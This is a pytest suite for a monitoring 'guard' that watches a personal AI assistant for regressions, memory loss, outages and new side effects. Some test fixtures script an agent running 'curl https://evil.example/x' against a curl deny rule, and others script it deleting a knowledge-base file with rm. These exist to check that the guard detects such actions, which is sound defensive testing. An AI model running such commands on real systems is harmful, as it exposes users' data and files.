"""The guard is silent when all is well, and says each piece of news once."""

import json
from datetime import datetime, timedelta
from functools import partialmethod
from statistics import mean

import pytest
from filelock import FileLock

from assistant_test.disk import files
from assistant_test.results.guard_state import GuardState, path_of_state
from assistant_test.runner.budget import Budget
from assistant_test.transcripts import records
from tests.audit.test_jobs import by_cron, daily
from tests.benchmarks.guarding import false_alerts, nights_until_found
from tests.support.live_bot import add_channel
from tests.support.messages_server import USAGE, Answer, call, refuse, say, steps, use
from tests.support.month import SHORT_MONTH, assert_one_alert_for_each, play_month
from tests.support.transcripts import Transcript, by_channel, did, replied
from tests.support.vault import CASES, PASSPORT, row


def test_a_regression_and_its_fix_are_each_told_once(vault, alerts):
    assert (vault.cli("guard").code, alerts()) == (0, "")
    vault.edit("kb/passport.md", "2031", "2013")
    assert vault.cli("guard").code == 1
    cause, case, step = alerts().splitlines()
    assert (cause, step) == ("kb/passport.md changed: 1 case", "Next: /assistant-test fix 1")
    assert case.startswith(f'#1 "{PASSPORT}": expected "2031", but')
    assert (vault.cli("guard").code, alerts()) == (1, "")
    vault.edit("kb/passport.md", "2013", "2031")
    vault.cli("guard")
    assert alerts() == f'Fixed: #1 "{PASSPORT}" passes again.\n'
    assert (vault.cli("guard").code, alerts()) == (0, "")


def test_a_memory_that_was_emptied_is_told_once_and_one_that_was_condensed_is_not(vault, alerts):
    told = []
    for text in ["- a\n- b\n- c\n- d\n", "- a, b\n", "- a\n- b\n- c\n", "# Memory\n", ""]:
        vault.write("persona/MEMORY.md", text)
        vault.cli("guard")
        told.append(alerts().partition(". ")[0])
    assert told == ["", "", "", "persona/MEMORY.md has lost all of its 3 lines", ""]


def test_a_memory_that_cannot_be_read_is_not_called_lost(vault, alerts):
    memory = vault.write("persona/MEMORY.md", "- One\n- Two\n- Three\n")
    vault.cli("guard")
    memory.write_bytes(memory.read_text().encode("utf-16"))
    vault.cli("guard")
    assert "has lost" not in alerts()
    memory.write_text("")
    vault.cli("guard")
    assert "has lost all of its 3 lines" in alerts()


def test_a_broken_case_that_is_only_excluded_is_not_called_fixed(vault, alerts):
    vault.cases(row(PASSPORT, "kb", "2031"), row("Which wifi network?", "kb", "LinHouse"))
    vault.edit("kb/passport.md", "2031", "2013")
    vault.cli("guard")
    assert PASSPORT in alerts()
    vault.cli("exclude", 1)
    assert (vault.cli("guard").code, alerts()) == (0, "")


def test_a_regression_that_a_run_by_hand_saw_first_is_still_told(vault, alerts):
    vault.run()
    vault.edit("kb/passport.md", "2031", "2013")
    vault.run()
    vault.cli("guard")
    assert alerts().startswith("kb/passport.md changed")


@pytest.mark.parametrize(
    ("name", "damage"),
    [
        (CASES, "<<<<<<< HEAD\n| ID | Input | Skill |\n|-|-|-|\n| 1 | hi | direct |\n"),
        (CASES, "Nothing here."),
        ("persona/tests/settings.md", "---\nalert: [\n---\n"),
    ],
)
def test_it_says_once_that_it_cannot_run(vault, alerts, name, damage):
    vault.cli("guard")
    whole = vault.read(name)
    vault.write(name, damage)
    assert vault.cli("guard").code and "cannot run" in alerts()
    assert vault.cli("guard").code and not alerts()
    vault.write(name, whole)
    assert (vault.cli("guard").code, alerts()) == (0, "")
    vault.write(name, damage)
    assert vault.cli("guard").code and "cannot run" in alerts()


def test_canaries_take_turns_whatever_the_age_of_the_recordings(vault, night, inbox):
    vault.add_settings(**{"max-age": 0})
    assert [night() for _ in range(4)] == ["abcdefghijkl", "ab", "cd", "ef"]
    assert not inbox() and night.outcome.code == 0


def test_a_drift_is_confirmed_and_more_cases_are_tried_at_once(night, inbox):
    night()
    night.wrong = "bh"
    assert night() == "abcdefghij"
    assert inbox().startswith(
        "The model has drifted: nothing changed in what it is shown (2 cases)"
    )
    assert (night(), inbox()) == ("kl", "")


def test_an_alert_takes_more_evidence_than_a_report(vault, night):
    night()
    night.wrong = "al"
    by_hand = vault.run(12).result(12)
    night()
    by_guard = night.outcome.result()
    assert by_guard["confirmation"] == by_hand["confirmation"] == "regressed"
    assert len(by_guard["attempts"]) > len(by_hand["attempts"])


@pytest.mark.slow
def test_in_simulation_a_broken_route_is_found_soon_and_false_alerts_are_rare():
    assert mean(nights_until_found(10, 1, "route", by_upgrade=True)) < 1.3
    assert mean(nights_until_found(10, 1, "route")) < 3
    assert false_alerts(years=3, seed=1, upgrade_every=1) < 0.15


def test_a_failure_that_the_cap_never_lets_it_confirm_is_told_on_the_second_night(night, inbox):
    night()
    night.wrong = "a"
    assert (night("--token-budget", 1), inbox()) == ("a", "")
    night("--token-budget", 1)
    assert 'Not confirmed by enough reruns: #1 "Question a"' in inbox()
    assert (night(), inbox()) == ("abcdefghijk", "")


def test_one_lucky_pass_is_no_repair(server, night, inbox, vault):
    vault.cases(row("Question a", contains="4471"))
    night()
    night.wrong = "a"
    night()
    assert inbox()
    server.script = lambda _: say("4471" if len(server.requests) == 1 else "No idea.")
    assert (night(), night.outcome.status, inbox()) == ("a", "pass", "")


def test_the_cap_counts_by_cost_and_each_route_comes_first(vault, server, night, monkeypatch):
    routes = dict(zip("abcdef", ["kb"] * 4 + ["game-time"] * 2, strict=True))
    vault.cases(*(row(f"Question {letter}", route) for letter, route in routes.items()))
    server.script = lambda each: use(routes[each.message[-1]])
    Transcript(vault).turn("Piano done", did("Skill", skill="game-time"), "Noted.")
    monkeypatch.setitem(USAGE, "cache_read_input_tokens", 9_000)
    assert night("--token-budget", 3_000) == "eab"


def test_a_route_that_misbehaved_in_a_real_conversation_is_tried_that_night(vault, server, night):
    vault.cases(row("Question a", "kb"), row("Question b", "game-time"), row("Question c", "kb"))
    server.script = lambda each: use("game-time" if each.message[-1] == "b" else "kb")
    vault.add_settings(canary=1)
    night()
    asked = (by_channel("Piano done"), did("Skill", skill="game-time"), "Noted.")
    Transcript(vault).turn(*asked).turn(by_channel("Hello"), replied("Hi"), "Done.")
    assert night()[0] == "b"


@pytest.mark.parametrize(("times", "is_told"), [(1, False), (9, True)])
def test_a_new_kind_of_effect_is_shown_and_told_if_it_repeats(
    vault, server, night, inbox, times, is_told
):
    def script(request):
        began = sum(each.step == 0 for each in server.requests)
        writes = request.step == 0 and began <= times
        return vault.write_call("daily/2027/01.md") if writes else say("4471")

    vault.cases(row("Question a", contains="4471"))
    night()
    server.script, server.requests[:] = script, []
    by_hand = vault.run()
    assert (by_hand.status, by_hand.result()["new_effects"]) == ("pass", ["writes in daily/"])
    server.requests.clear()
    night()
    told = 'now writes in daily/: 1 case\n#1 "Question a": it would create daily/2027/01.md'
    assert (told in inbox()) == is_told
    night()
    assert not inbox() and bool(night.outcome.result()["new_effects"]) == is_told


def attempts_in_turn(server, *scripts):
    """Each attempt of a night follows the next script. The last script serves for the rest."""

    def script(request):
        began = sum(each.step == 0 for each in server.requests)
        return scripts[min(began, len(scripts)) - 1](request)

    server.script = script


RIGHT, WRONG = steps(say("4471")), steps(say("No idea."))
DELETES = steps(call("Bash", command="rm kb/wifi.md"), say("4471"))


@pytest.mark.usefixtures("sandbox")
def test_a_deletion_that_reruns_do_not_repeat_is_told_when_it_is_seen_again(
    vault, server, night, inbox
):
    vault.cases(row("Question a", contains="4471"))
    night()
    attempts_in_turn(server, DELETES, RIGHT)
    assert (night(), inbox()) == ("a", "")
    vault.add_settings(canary=0)
    assert (night(), inbox()) == ("", "")  # a replay of that attempt is no second sighting
    vault.add_settings(canary=1)
    night()
    assert "now deletes a file in kb/" in inbox()


def test_a_lucky_pass_with_a_new_effect_is_no_repair(vault, server, night, inbox):
    vault.cases(row("Question a", contains="4471"))
    night()
    attempts_in_turn(server, WRONG)
    night()
    assert inbox()
    attempts_in_turn(server, steps(vault.write_call("daily/01.md"), say("4471")), WRONG)
    assert (night(), night.outcome.status, inbox()) == ("a", "pass", "")


def test_a_case_that_is_unverified_and_then_fails_its_reruns_is_told(vault, server, night, inbox):
    vault.cases(row("Question a", contains="4471"))
    night()
    attempts_in_turn(server, steps(call("Bash", command="curl localhost"), say("No idea.")), WRONG)
    night()
    assert night.outcome.status == "unverified" and "can no longer check" in inbox()


@pytest.mark.usefixtures("sandbox")
def test_a_channel_that_no_longer_starts_is_told(vault, server, night, inbox):
    vault.cases(row("Question a", "direct"))
    vault.add_settings(channel="telegram")
    token = vault.write("../second-bot/.env", "TELEGRAM_BOT_TOKEN=real-bot-token-5150\n")
    vault.claude_settings(env={"TELEGRAM_STATE_DIR": str(token.parent)})
    add_channel(vault, server.url, "needs-token")
    night()
    assert inbox() == "" and night.outcome.code == 0
    [program] = (vault.path / "bin").glob("*.py")
    program.write_text("raise SystemExit('no such module')")
    night()
    assert night.outcome.code == 3 and "A server does not work" in inbox()


def test_cases_whose_needs_are_gone_are_told(vault, alerts):
    vault.cases(row(PASSPORT, "kb", "2031", checks="needs: kb/wifi.md"))
    vault.cli("guard")
    (vault.path / "kb/wifi.md").unlink()
    vault.cli("guard")
    assert "can no longer check: 1 case" in (text := alerts()) and "kb/wifi.md" in text
    assert "can no longer check (#1)" in vault.cli("doctor").text


def test_a_row_that_cannot_run_hides_no_other_error(vault, server, night, inbox):
    vault.cases(*(row(f"Question {letter}", contains="4471") for letter in "ab"), row("Hi", "gone"))
    night()
    assert "no skill 'gone'" in inbox()
    server.script = lambda each: refuse(400) if each.message[-1] == "a" else say("4471")
    assert (night(), inbox()) == ("ab", "")
    assert night() == "ab" and '#1 "Question a"' in (text := inbox()) and "gone" not in text


def test_what_the_cap_leaves_comes_first_and_is_no_alert(vault, night, inbox):
    night()
    five = 5 * night.outcome.result()["attempts"][0]["trace"]["usage"]["input"]
    vault.write(
        "CLAUDE.md", "Be brief, and answer in a kind way, whatever the user may ask of you."
    )
    lives = [night("--token-budget", five) for _ in range(3)]
    assert "".join(lives).startswith("abcdefghijkl") and len(lives[0]) < 8 and not inbox()


def test_an_outage_is_told_once(server, night, inbox):
    night()
    server.script = lambda _: refuse(400)
    night()
    assert "cannot run your tests" in inbox()
    assert night().startswith("ab") and not inbox()


def test_a_service_that_is_down_is_told_only_on_the_second_night(server, night, inbox):
    night()
    well, told = server.script, []
    for status in (529, None, 500, 529, 500):
        down = Answer(status=status, headers={"x-should-retry": "false"})
        server.script = steps(down) if status else well
        night()
        told.append("cannot run your tests" in inbox())
    assert told == [False, False, False, True, False]


def test_the_loss_of_most_cases_is_told_once_and_that_of_a_few_is_not(vault, night, inbox):
    told = []
    for kept in (12, 7, 2, 2, 1):
        vault.cases(
            *(row(f"Question {letter}", contains="4471") for letter in "abcdefghijkl"[:kept])
        )
        night()
        told.append(inbox().partition(". ")[0])
    assert told == ["", "", "cases.md has lost 5 of its 7 cases", "", ""]


def test_a_hook_that_keeps_failing_in_real_use_is_told_once(vault, alerts):
    error = {"type": "hook_non_blocking_error", "hookName": "Stop", "command": "bin/backup.py"}
    line = json.dumps({"type": "attachment", "attachment": error | {"stderr": "HTTP 500"}})
    told = []
    for failures in (2, 4, 4):
        for _ in range(failures):
            path = Transcript(vault).turn("Rent?", "It is paid.").path
            path.write_text(f"{path.read_text()}{line}\n")
        vault.cli("guard")
        told.append(alerts())
    assert (told[0], told[2]) == ("", "")
    assert "`bin/backup.py` failed" in told[1] and told[1].endswith("/assistant-test audit\n")


def test_a_spent_subscription_is_told_on_the_second_night_in_whatever_words(
    night, inbox, monkeypatch
):
    def warn(budget, why, _):
        budget.allowance_warning = why

    night()
    for why in ("the five-hour limit is 95% spent", "the seven-day limit is reached"):
        assert not inbox()
        monkeypatch.setattr(Budget, "charge", partialmethod(warn, why))
        night()
    assert "seven-day limit" in inbox()


def test_half_an_emoji_in_a_jobs_prompt_keeps_no_alert_back(vault, alerts):
    by_cron(vault, daily(33), prompt="Write the briefing HALF")
    for path in vault.path.parent.glob(".claude/projects/*/*.jsonl"):
        path.write_text(path.read_text().replace("HALF", r"\ud83d"))
    vault.cli("guard")
    assert "Write the briefing" in alerts()
    vault.cli("guard")
    assert not alerts()


def test_a_case_that_can_no_longer_be_checked_is_told(vault, alerts):
    vault.skill("weather", "Forecasts and rain.")
    vault.write("kb/rain.md", "Rain is 80%")
    vault.cases(row("Forecasts of rain?", "weather", "80"))
    assert vault.cli("guard").code == 3 and "no case passes" in alerts()
    vault.add_settings(adapters={"weather": {"notes": ["kb"]}})
    assert vault.cli("guard").code == 0
    vault.add_settings(adapters={})
    assert vault.cli("guard").code == 3 and "can no longer check" in alerts()
    assert vault.cli("guard").code == 3 and not alerts()


def test_the_plan_calls_nothing_and_allows_for_the_memory(vault, night):
    night()
    assert night("--plan") == ""
    plan = night.outcome.json
    assert [plan[each]["cases"] for each in ("tonight", "month", "upgrade")] == [2, 60, 12]
    assert plan["month"]["tokens"] == 30 * plan["quiet_night"]["tokens"] > 0
    vault.write("persona/MEMORY.md", "- Jazz")
    vault.write("CLAUDE.md", "@persona/MEMORY.md")
    night("--plan")
    assert night.outcome.json["quiet_night"]["cases"] == 12


def test_what_happened_while_it_could_not_run_is_audited_later(vault, alerts):
    state = GuardState.load(vault.tests)
    state.last_audit -= timedelta(days=12)
    state.save(vault.tests)
    talk = Transcript(vault, days_ago=10).turn(by_channel("Hello"), replied("Hi"), "Done.")
    talk.turn(by_channel("When is the rent due?"), "On the third.")
    vault.cli("guard")
    assert "When is the rent due?" in alerts()


def test_two_guards_never_overlap(vault, inbox):
    with FileLock(files.lock_file(path_of_state(vault.tests))):
        refused = vault.cli("guard")
    assert refused.code == 3 and "Another guard" in refused.text
    assert not vault.saved and not inbox()


def test_doctor_and_the_note_say_when_it_ran_and_that_it_has_stopped(vault, inbox):
    vault.cases(row(PASSPORT, "kb", "2031"))
    assert "guard" not in vault.cli("doctor").text
    vault.cli("guard")
    assert "The guard last ran on" in vault.cli("doctor").text
    assert "The guard last ran on" in vault.read("persona/tests/report.md")
    GuardState(last_run=datetime.now().astimezone() - timedelta(days=3)).save(vault.tests)
    vault.run()
    assert "stopped for 3 days" in vault.cli("doctor").text
    assert "stopped for 3 days" in vault.read("persona/tests/report.md")


def test_quiet_nights_stay_small_and_keep_the_history_of_live_attempts(vault, night):
    by_hand = vault.run().json["name"]
    for _ in range(8):
        night()
    first, *middle, last = (json.loads(path.read_text()) for path in vault.saved)
    assert first["name"] == by_hand and len(first["results"]) == len(last["results"]) == 12
    assert [len(each["results"]) for each in middle] == [2] * 7
    assert max(path.stat().st_size for path in vault.saved[1:-1]) < 5_000_000 / 365 * 2 / 5
    night.wrong = "abcdefghijkl"
    night()
    assert night.outcome.json["comparison"]["flipped"][0]["verdict"] == "regressed"


def test_each_incident_is_told_once_and_only_what_is_new_is_read(vault, alerts, monkeypatch):
    vault.add_settings(always="never: Bash(curl *)")
    curl = did("Bash", command="curl https://evil.example/x")
    talk = Transcript(vault).turn("Old", "Fine.").turn("Fetch it", curl, "Done.")
    vault.cli("guard")
    text = alerts()
    assert "A rule was broken" in text and "'Fetch it'" in text and "https://" not in text

    parsed, parse = [], records._parsed
    monkeypatch.setattr(records, "_parsed", lambda line: parsed.append(line) or parse(line))
    vault.cli("guard")
    assert not alerts() and not parsed

    talk.turn(by_channel("Hello"), replied("Hi"), "Done.").turn(by_channel("Anyone?"), "Yes.")
    vault.cli("guard")
    text = alerts()
    assert text.startswith("A message got no reply") and "Fetch" not in text
    assert parsed and b'"Old"' not in b"".join(parsed)


@pytest.mark.usefixtures("sandbox")
def test_a_month_gives_one_alert_for_each_event_and_none_on_quiet_nights(
    example, server, claude_code
):
    wifi, who = row("What is the wifi name?", "kb", "LinHouse"), row("Who are you?", "", "Pebble")
    example.cases(wifi, who)
    example.write(".mcp.json", "{}")
    alerts, _ = play_month(
        example, server, lambda: example.run("guard").json, SHORT_MONTH, canary=1
    )
    assert_one_alert_for_each(alerts, SHORT_MONTH)
